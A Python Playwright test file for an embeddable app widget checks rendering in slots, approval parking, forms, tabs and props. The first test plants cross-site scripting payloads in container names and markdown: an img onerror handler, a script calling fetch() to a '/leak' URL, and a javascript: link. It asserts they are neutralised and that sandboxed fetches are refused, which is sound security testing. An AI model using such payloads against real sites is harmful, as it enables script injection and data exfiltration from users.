import json

import pytest
from playwright.sync_api import expect

from support.apps import RESTART, TABLE, create, jq, listing, stack, text
from support.automations import decide
from support.browser import chromium, site

pytestmark = pytest.mark.databases("sqlite")


@pytest.fixture
def host(serve):
    """A page of another origin, and the server that allows it."""
    with site() as origin, chromium() as page:
        server, page.complaints = serve(TAIKIT_CORS_ORIGINS=origin), []
        page.on("console", lambda message: message.type == "error" and page.complaints.append(message.text))
        page.on("pageerror", lambda error: page.complaints.append(error))
        page.goto(origin)
        page.mount = lambda markup: page.set_content(
            f'{markup}<script src="{server.url}/api/slots/element.js"></script>'
        )
        page.server = server
        yield page


def test_an_app_renders_in_a_slot_parks_an_approval_and_shows_its_result(kit, box, host):
    attack = f'<img src="{box.url}/leak" onerror="document.title=1"><script>fetch("{box.url}/leak")</script>'
    linked = f"{attack} ![x]({box.url}/leak) [a](javascript:alert(1)) [b]({box.url}/leak)"
    containers = [{"name": "web"}, {"name": attack}]
    listing(box, containers)
    hostile = jq("$all[1].name")
    view = stack(
        TABLE,
        {"type": "card", "title": hostile, "children": [{"type": "stat", "label": hostile, "value": hostile}]},
        {"type": "markdown", "text": linked},
        {"type": "bar", "rows": jq("$all"), "x": jq(".name"), "y": jq("1")},
    )
    app = create(kit, view)
    kit.call("apps.share", id=app["id"], principal="role:editor", level="viewer")
    token = kit.call("tokens.create", subject="u", role="editor")["data"]["token"]
    host.server.post(f"/api/apps/{app['id']}/place", {"slot": "top"}, token)
    asked = []
    host.on("request", lambda request: asked.append((request.frame == host.main_frame, request.method, request.url)))
    host.mount(
        "".join(
            f'<taikit-slot name="{name}" token="{token}"><p>The {name}</p></taikit-slot>' for name in ("top", "side")
        )
    )
    frame = host.frame_locator("iframe")
    expect(frame.get_by_role("cell", name=attack)).to_have_text(attack)
    expect(host.get_by_text("The side")).to_be_visible()
    expect(host.get_by_text("The top")).to_be_hidden()
    assert (frame.locator("img, [href], main script").count(), frame.get_by_role("link").all_inner_texts()) == (
        0,
        ["x", "b"],
    )

    frame.get_by_role("button", name="Restart").first.click()
    expect(frame.get_by_role("status")).to_contain_text("waiting for approval")
    expect(frame.get_by_role("row").nth(2)).to_contain_text("Restart web")
    [parked] = kit.call("approvals.list")["data"]
    assert (parked["args"], [seen.method for seen in box.calls]) == ({"name": "web"}, ["GET"])
    containers[0]["name"] = "restarted"
    decide(kit, parked["id"])
    expect(frame.get_by_role("status")).to_contain_text("PUT /v1/containers/web")
    expect(frame.get_by_role("cell", name="restarted")).to_be_visible()

    frame.get_by_role("link", name="b").click()
    expect(frame.get_by_role("status")).to_contain_text(f"This opens, in a new tab:{box.url}/leak")
    assert ({by_page for by_page, _, _ in asked}, host.complaints) == ({True}, [])
    assert next(url for _, _, url in asked if "placements" in url).endswith("slots=top%2Cside")
    assert [each["id"] for each in host.server.get("/api/slots", token).json["data"]] == ["top", "side"]
    tried = f"fetch('{box.url}/leak').then(() => 'sent', () => 'refused').then(told => [told, origin])"
    assert host.frames[1].evaluate(tried) == ["refused", "null"]
    assert {seen.target for seen in box.calls} == {"/v1/containers", "/v1/containers/web"}


def test_forms_tabs_and_props_work_with_a_login(kit, box, host, admin, new_key):
    big = 2**53 + 1
    fields = [
        {"name": "name", "label": "Which", "required": True},
        {"name": "body.name", "label": "Size", "kind": "number"},
    ]
    tabs = [
        {
            "label": "One",
            "children": [text(jq("$props.team")), RESTART | {"args": {"name": "x", "body": {"name": big}}}],
        },
        {"label": "Two", "children": [{"type": "form", "label": "Send", "tool": "box_restart", "fields": fields}]},
    ]
    kit.call("apps.baselines.set", component="card", view={"type": "tabs", "tabs": tabs}, props={"team": "none"})
    kit.call("rules.add", action="allow", tools=["box_restart"])
    app = host.server.post("/api/apps/seed", {"component": "card", "slot": "top"}, admin).json["data"]
    note = create(kit, {"type": "button", "label": "Note", "tool": "facts_add", "args": {"fact": "Noted"}}, {})
    host.request.post(f"{host.server.url}/api/login", data={"key": admin})
    host.route(
        "**/host",
        lambda route: route.fulfill(content_type="text/html", body="<!doctype html><link rel=icon href=data:,>"),
    )
    host.goto(f"{host.server.url}/host")
    slot = """<taikit-slot name="top" props='{"team": "ops"}'></taikit-slot>"""
    host.mount(f'<taikit-app app="{note["id"]}"></taikit-app>{slot}')
    frame, other = host.frame_locator("taikit-slot iframe"), host.frame_locator("taikit-app iframe")
    expect(frame.get_by_text("ops")).to_be_visible()
    assert f"/api/apps/{app['id']}/bundle/" in host.locator("taikit-slot iframe").get_attribute("src")
    frame.get_by_role("button", name="Restart").click()
    expect(frame.get_by_role("status")).to_contain_text("done")

    frame.get_by_role("tab", name="One").press("ArrowRight")
    frame.get_by_label("Which").fill("db")
    host.evaluate("document.querySelector('taikit-slot').props = {team: 'dev'}")
    expect(frame.get_by_text("dev")).to_be_attached()
    frame.get_by_label("Size").fill("7")
    frame.get_by_role("button", name="Send").click()
    expect(frame.get_by_role("status")).to_contain_text("/containers/db")
    assert [json.loads(seen.body) for seen in box.calls] == [{"name": big}, {"name": 7}]

    other.get_by_role("button", name="Note").click()
    expect(other.get_by_role("status")).to_contain_text('"fact": "Noted"')
    assert kit.call("facts.list")["data"] == []
    other.get_by_role("button", name="Confirm").click()
    expect(other.get_by_role("status")).to_contain_text("done")
    assert (len(kit.call("facts.list")["data"]), host.complaints) == (1, [])
